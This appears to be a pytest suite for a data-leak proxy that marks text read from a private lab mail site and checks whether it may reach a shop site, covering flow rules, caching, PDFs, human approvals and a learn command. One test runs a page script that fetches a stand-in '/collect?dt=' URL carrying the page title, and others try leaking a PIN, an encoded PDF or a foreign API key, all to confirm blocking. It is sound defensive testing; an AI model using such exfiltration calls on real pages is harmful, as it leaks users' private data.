"""Private text through the real proxy, judged by what the other site received."""

import base64
import json

import pytest
import yaml

from tests.proxy.console.helpers import card_of, open_console
from tests.support import Response, defer, reason, run_outgate
from tests.support.approvals import answer, in_background, on_call, pending, prompt
from tests.support.documents import pdf
from tests.support.watching import BOARD, REWORDED


@pytest.fixture(scope="module")
def mail(lab):
    site = lab.site("private-mail.example")
    site.route("/", f"<title>{BOARD}</title><p>{BOARD}<p>Your code is 739184.")
    return site


@pytest.fixture(scope="module")
def shop(lab):
    return lab.site("private-shop.example")


@pytest.fixture
def reader(proxy, mail, shop):
    """Makes a task that has read the mail. The lab's sites have private addresses, so the shop is listed."""

    def reader(path="/", **scope):
        task = proxy.task(**{"origins": [mail.origin, shop.origin], "public": [shop.origin]} | scope)
        assert task.get(mail.url(path)).status_code == 200
        return task

    return reader


def review(task, shop, text=REWORDED, path="/review"):
    return task.post(shop.url(path), data={"text": text})


def caching_page(browser, task):
    """Playwright turns the cache off where it has to answer for a proxy login."""
    context = browser.new_context(proxy={"server": task.created["listener_url"]})
    defer(context.close)
    return context.new_page()


def test_the_line_that_a_refusal_prints_permits_that_request_and_no_other(proxy, reader, mail, shop):
    task = reader()
    refused, used = (
        proxy.metric("outgate_taint_matches_total", match="words", decision="block"),
        proxy.metric("outgate_flows_used_total"),
    )
    message = review(task, shop).json()["message"]
    assert not shop.received and "`text`" in message and mail.origin in message

    task.update(**yaml.safe_load(message[message.index("flows: ") :]))

    assert reason(review(task, shop)) is None and reason(review(task, shop, path="/other")) == "taint"
    assert [request.form for request in shop.requests] == [{"text": REWORDED}]
    assert task.event(path="/review", decision="allow")["flows"] == [mail.origin]
    assert proxy.metric("outgate_taint_matches_total", match="words", decision="block") == refused + 2
    assert proxy.metric("outgate_flows_used_total") == used + 1


def test_a_flow_for_codes_frees_the_code_and_needs_no_person(reader, mail, shop):
    task = reader(flows=[{"from": mail.origin, "to": shop.origin, "only": "codes"}])

    assert reason(task.post(shop.url("/verify"), data={"code": "739184"})) is None
    assert reason(review(task, shop, BOARD)) == "taint"
    assert shop.paths == ["/verify"]


def test_a_kept_profile_reads_a_private_page_through_the_proxy_again(proxy, browser, mail, shop):
    def letter(request):
        headers = {"Cache-Control": "private, max-age=3600", "ETag": '"1"'}
        return (
            Response("", 304, headers)
            if "if-none-match" in request.headers
            else Response(BOARD, 200, headers)
        )

    mail.route("/letter", letter)
    task = proxy.task(origins=[mail.origin, shop.origin], public=[shop.origin], listener="auto")
    page = caching_page(browser, task)
    page.goto(mail.url("/letter"))
    page.goto(shop.url("/"))
    task.reset()

    page.goto(mail.url("/letter"))
    assert reason(review(task, shop)) == "taint"

    task.reset()
    assert task.get(mail.url("/letter"), headers={"If-None-Match": '"1"'}).text == BOARD
    assert reason(review(task, shop)) == "taint"
    assert "/review" not in shop.paths


def test_a_public_page_is_still_cached_and_may_be_reworded(proxy, browser, mail, shop):
    mail.route("/news", Response(BOARD, headers={"Cache-Control": "max-age=3600"}))
    task = proxy.task(origins=[mail.origin, shop.origin], public=[mail.origin, shop.origin], listener="auto")
    page = caching_page(browser, task)
    for url in (mail.url("/news"), shop.url("/"), mail.url("/news")):
        page.goto(url)

    assert mail.paths.count("/news") == 1
    assert reason(review(task, shop)) is None and "/review" in shop.paths


def test_a_private_pdf_leaves_neither_as_text_nor_whole(reader, mail, shop):
    file = pdf(BOARD, "PIN 7305")
    mail.route("/a.pdf", Response([file[:300], file[300:]], content_type="application/pdf"))
    task = reader("/a.pdf", taint_covers="copies")

    attempts = [
        review(task, shop, BOARD),
        task.post(shop.url("/upload"), files={"file": ("a.pdf", file)}),
        task.post(shop.url("/upload"), json={"data": base64.b64encode(file).decode()}),
        task.post(shop.url("/note"), data={"note": "7305"}),
    ]

    assert [reason(attempt) for attempt in attempts] == ["taint"] * 4 and not shop.received
    assert task.get(mail.url("/a.pdf")).content == file
    assert reason(task.post(shop.url("/upload"), files={"file": ("b.pdf", pdf("Menu"))})) is None


def test_a_script_in_the_private_page_sends_nothing_asks_nobody_and_breaks_nothing(
    proxy, browser, lab, mail, shop
):
    task = proxy.task(origins=[mail.origin, shop.origin], public=[shop.origin], approvals=True)
    asked, page = on_call(task), task.page(browser)
    page.goto(mail.url("/"))

    page.evaluate(
        "url => fetch(url + encodeURIComponent(document.title), {mode: 'no-cors'}).catch(() => {})",
        shop.url("/collect?dt="),
    )

    assert task.event(reason="taint")["decision"] == "block"
    assert not shop.received and not asked and page.reload().status == 200


def test_an_unscanned_origin_takes_only_the_tasks_own_account(reader, lab):
    model = lab.site("private-model.example")
    task = reader(unscanned=[{"origin": model.origin, "methods": ["POST"], "paths": ["/v1/messages"]}])

    def ask(key, path="/v1/messages"):
        return reason(task.post(model.url(path), json={"prompt": BOARD}, headers={"X-API-Key": key}))

    assert [ask("ours-1"), ask("theirs-2"), ask("ours-1", "/v1/files"), ask("ours-1")] == [
        None,
        "credential_misuse",
        "path_not_allowed",
        None,
    ]
    assert [request.headers["x-api-key"] for request in model.requests] == ["ours-1"] * 2


@pytest.mark.parametrize("way", ["api", "command", "console"])
def test_an_approver_permits_the_flow_until_a_reset(proxy, browser, reader, mail, shop, way):
    task = reader(approvals=True, sensitive_fields="allow")
    search = shop.url(f"/search?q={BOARD}")
    held = in_background(task.client().get, search)
    approval = prompt(task)
    flow = {"from": mail.origin, "to": {"origin": shop.origin, "methods": ["GET"], "paths": ["/search"]}}
    assert approval["flows"] == [flow] and not shop.received

    if way == "api":
        proxy.admin.post(f"/v1/approvals/{approval['id']}", json={"decision": "approve", "flow": True})
    elif way == "command":
        env = {"OUTGATE_ADMIN_URL": proxy.admin_url, "OUTGATE_ADMIN_TOKEN": proxy.admin_token}
        assert run_outgate("approvals", "approve", "--flow", approval["id"], env=env).returncode == 0
    else:
        card = card_of(open_console(browser, proxy), approval)
        assert f"may go to GET {shop.origin}/search" in card.inner_text()
        card.get_by_role("button", name="Allow for this task").click()

    assert held.result(30).status_code == 200
    assert task.get(search + "+again").status_code == 200 and not pending(task)
    assert proxy.admin.get(f"/v1/tasks/{task.id}").json()["permitted"] == [flow]
    task.reset()
    assert proxy.admin.get(f"/v1/tasks/{task.id}").json()["permitted"] == []


def test_a_plain_approval_sends_it_once_and_permits_no_flow(proxy, reader, shop):
    task = reader(approvals=True)
    asked = on_call(task)

    assert [review(task, shop, text).status_code for text in (REWORDED, BOARD)] == [200, 200]
    assert [approval["kind"] for approval in asked] == ["taint", "taint"]


def test_a_denial_cannot_carry_a_flow(proxy, reader, shop):
    task = reader(approvals=True)
    held = in_background(review, task, shop)
    approval = prompt(task)

    refused = proxy.admin.post(f"/v1/approvals/{approval['id']}", json={"decision": "deny", "flow": True})
    answer(task, approval, "deny")

    assert refused.status_code == 422 and reason(held.result(30)) == "denied_by_human"
    assert proxy.admin.get(f"/v1/tasks/{task.id}").json()["permitted"] == [] and not shop.received


def test_a_copy_of_public_text_is_an_alert_or_a_question(reader, mail, shop):
    public = [mail.origin, shop.origin]
    alone, watched = reader(public=public), reader(public=public, approvals=True)
    asked = on_call(watched, lambda _: "deny")

    assert [reason(review(task, shop, BOARD)) for task in (alone, watched)] == [None, "denied_by_human"]
    assert alone.event(decision="alert")["findings"][0]["match"] == "public_copy"
    assert [approval["kind"] for approval in asked] == ["taint"] and shop.paths == ["/review"]


def test_learn_writes_the_flow_that_lets_the_same_run_through(proxy, reader, mail, shop):
    def run(task):
        return [reason(task.get(shop.url("/"))), reason(task.post(shop.url("/verify"), data={"n": "739184"}))]

    run(tried := reader(enforce=False))
    tried.event(path="/verify")
    events = "".join(json.dumps(event) + "\n" for event in tried.events())
    profile = yaml.safe_load(run_outgate("learn", input=events).stdout)["profiles"]["learned"]

    assert [flow["only"] for flow in profile["flows"]] == ["codes"]
    assert run(task := reader(**profile)) == [None, None]
    assert reason(review(task, shop, BOARD, "/verify")) == "taint"
